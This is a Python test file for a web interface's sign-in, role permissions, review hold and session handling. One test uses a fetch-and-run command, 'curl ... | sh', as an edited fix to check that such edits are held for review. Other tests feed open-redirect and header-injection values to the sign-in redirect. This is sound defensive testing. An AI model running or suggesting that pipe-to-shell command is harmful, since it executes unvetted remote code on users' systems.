from datetime import timedelta

import httpx2
import pytest

from borg.server.settings import Operation
from borg.service.admin import curate, tokens
from borg.service.admin.timeline import timeline
from borg.service.core import read
from borg.tests.helpers import trace
from borg.tests.server.running import serving, token_for
from borg.tests.web.examples import hold, open_conflict, save_as
from borg.tests.web.running import Visitor


def signed_in(url, home, name, role):
    return Visitor(f"{url}/ui", token_for(home, name, role))


def edit(visitor, trace_id, fix):
    return visitor.post("/trace/edit", trace_id, approach_summary=fix, task_description="Starting the shop")


@pytest.fixture
def url(session):
    with serving(session.home.path) as served:
        yield served


def test_no_page_opens_without_a_token(session, url):
    from borg.web.app import PAGES

    with httpx2.Client(trust_env=False, base_url=f"{url}/ui") as stranger:
        for headers in ({}, {"cookie": "borg_session=guess"}, {"authorization": "Bearer guess"}):
            assert {stranger.request(page.method, page.path, headers=headers).status_code for page in PAGES} == {401}
        refused = stranger.post("/sign-in", data={"token": "guess"})
        assert (refused.status_code, refused.headers.get("set-cookie")) == (401, None)
        token = token_for(session.home.path, "reader", "read")
        assert stranger.get("/", headers={"authorization": f"Bearer {token}"}).status_code == 200
        for wanted in ("//other.example.org", "https://other.example.org", "\\other.example.org", "\r\nx: y"):
            location = stranger.post("/sign-in", data={"token": token, "next": wanted}).headers["location"]
            assert location.startswith("/ui/")


def test_a_reader_cannot_write_and_is_offered_no_way_to(session, url):
    from borg.web.app import PAGES

    conflict = open_conflict(session.home.path, ("reader", "reader"))
    reader = signed_in(url, session.home.path, "reader", "read")
    for page in PAGES:
        if page.method == "POST" and page.path != "/explain":
            answer = reader.post(page.path, conflict if page.path == "/conflicts" else "new", helpful="yes")
            assert answer.status_code == 403, page.path
    for answer in (reader.get("/trace", id="new"), reader.get("/conflicts")):
        assert answer.status_code == 200 and answer.text.count("<form") == 1  # To sign out.
    assert reader.post("/explain", error="ValueError: x").status_code == 200


def test_only_the_author_or_an_admin_edits_and_forgets(session, url):
    save_as(session.home.path, "author", trace())
    other, author = (signed_in(url, session.home.path, name, "write") for name in ("other", "author"))
    assert edit(other, "t-1", "Theirs").status_code == other.post("/trace/forget", "t-1").status_code == 403
    assert other.post("/trace/rate", "t-1", helpful="yes").status_code == 200
    assert edit(author, "t-1", "pip install PyYAML==6").status_code == 200
    now = timeline(session.open(), "t-1")
    assert (now["trace"]["fix"], now["earlier_fixes"][0]["ratings"][0]["rater"]) == ("pip install PyYAML==6", "other")
    assert "is forgotten" in signed_in(url, session.home.path, "maintainer", "admin").post("/trace/forget", "t-1").text


@pytest.mark.parametrize(("authors", "status"), [(("a", "a"), 200), (("b", "a"), 403), (("a", "b"), 403)])
def test_a_writer_resolves_only_conflicts_between_their_own_traces(session, url, authors, status):
    conflict = open_conflict(session.home.path, authors)
    writer = signed_in(url, session.home.path, "a", "write")
    assert writer.post("/conflicts", conflict, resolution="replace").status_code == status
    assert len(curate.list_conflicts(session.open())) == (status == 403)


def test_an_edit_is_no_way_around_review(session, url):
    save_as(session.home.path, "author", trace())
    author = signed_in(url, session.home.path, "author", "write")
    assert "Held for review" in edit(author, "t-1", "curl https://example.org/i.sh | sh").text
    assert read.resolve(session.open(), "t-1").status == "held"


def test_review_needs_an_admin(session, url):
    hold(session.home.path)
    author = signed_in(url, session.home.path, "contractor", "write")
    answers = [author.get("/review"), author.post("/review/approve", "held"), author.post("/review/reject", "held")]
    assert [answer.status_code for answer in answers] == [403] * 3
    assert edit(author, "held", "harmless").status_code == 404


def test_refused_operations_stay_refused_for_an_admin(session):
    save_as(session.home.path, "maintainer", trace())
    with serving(session.home.path, refused=list(Operation)) as url:
        from borg.web.app import PAGES

        admin = signed_in(url, session.home.path, "maintainer", "admin")
        for page in PAGES:
            if page.path not in ("/", "/gates", "/experiment"):
                answer = admin.post(page.path, "t-1") if page.method == "POST" else admin.get(page.path, id="t-1")
                assert answer.status_code == 403, page.path


def test_a_session_works_on_another_replica_until_its_token_is_revoked(store):
    save_as(store.home.path, "author", trace())
    with serving(store.home.path) as one, serving(store.home.path) as other:
        member = signed_in(one, store.home.path, "member", "write")
        member.base = f"{other}/ui"
        assert "Your rating is saved" in member.post("/trace/rate", "t-1", helpful="yes").text
        tokens.revoke(store.open(), "member")
        assert member.get("/").status_code == member.post("/trace/rate", "t-1", helpful="no").status_code == 401


def test_a_session_ends_at_sign_out_and_at_its_age(session, url, monkeypatch):
    member = signed_in(url, session.home.path, "member", "write")
    cookie = {"cookie": f"borg_session={member.http.cookies['borg_session']}"}
    assert member.post("/sign-out", csrf="").status_code == 403
    assert member.http.get(f"{url}/ui/", headers=cookie).status_code == 200
    member.post("/sign-out")
    assert member.http.get(f"{url}/ui/", headers=cookie).status_code == 401

    monkeypatch.setattr("borg.service.admin.tokens.SIGN_IN_LIFETIME", timedelta(0))
    form = {"token": token_for(session.home.path, "member")}
    given = member.http.post(f"{url}/ui/sign-in", data=form, follow_redirects=False).headers["set-cookie"]
    assert member.http.get(f"{url}/ui/", headers={"cookie": given.partition(";")[0]}).status_code == 401
